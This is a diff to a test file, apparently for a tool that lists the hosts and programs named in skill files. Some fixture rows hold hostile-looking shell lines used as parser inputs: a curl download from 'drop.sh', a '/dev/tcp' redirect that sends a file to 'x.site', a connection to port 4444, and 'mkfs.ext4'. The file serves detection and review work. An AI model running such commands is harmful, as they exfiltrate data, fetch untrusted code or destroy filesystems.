@@ -43,7 +43,7 @@ table("hosts", [
   ["Connect to 203.0.113.7:4444", "203.0.113.7"],
   [fence("sh", "ssh -i key.pem deploy@buildbox\nscp a.txt backup:/srv"), "backup", "buildbox"],
   [fence("sh", "curl -s drop.sh -o setup.py\ncat a >/dev/tcp/x.site/80"), "drop.sh", "x.site"],
-  ["Edit README.md, setup.py, install.sh, main.rs and .env.example in Node.js or ASP.NET."],
+  ["Edit README.md, setup.py/pyproject.toml, install.sh, main.rs and .env.example in Node.js or ASP.NET."],
   ["Call `logger.info(x)` with `user.name`, `self.host`, `from django.test import a` and `System.IO`; see docs/a.io."],
   ["Install pkg@1.2.3 at version 1.2.3.4, and allow 10.0.0.0/8 on 0.0.0.0."],
 ]);
@@ -75,6 +75,16 @@ table("programs", [
     "ffmpeg",
     "frob",
   ],
+  [fence("sh", 'frob() { command frob "$@"; }\nzap() { /opt/zap; }'), "frob", "zap"],
+  [
+    "Use `frob . out.json`, `open https://x.example`, `source ~/.zshrc` or `zap install a`.",
+    "frob",
+    "open",
+    "source",
+    "zap",
+  ],
+  ["Write `import a from './a.json'`, `as const` or `see ./notes`."],
+  [fence("sh", "mcp__db__query a\nconst a = 1\nres.statusCode\nnotes.md\nmkfs.ext4 a"), "mkfs.ext4"],
   ["---\nhooks:\n  Stop:\n    - command: frob --all\n---\n", "frob"],
 ]);
 
@@ -137,6 +147,13 @@ Deno.test("files are gathered by item, with their scripts and tools", () => {
       tools: ["Bash(git log:*)", "Read"],
     },
   ]);
+});
+
+Deno.test("a function of another script is no program, and hides none", () => {
+  const { programs } = skill(fence("sh", "log_step a; curl b"), {
+    "skills/a/lib.sh": "log_step() { date; }\ncurl() { :; }",
+  });
+  assert.deepEqual(programs, ["curl", "date"]);
 });
 
 Deno.test("an upgrade shows only what each item gains", () => {
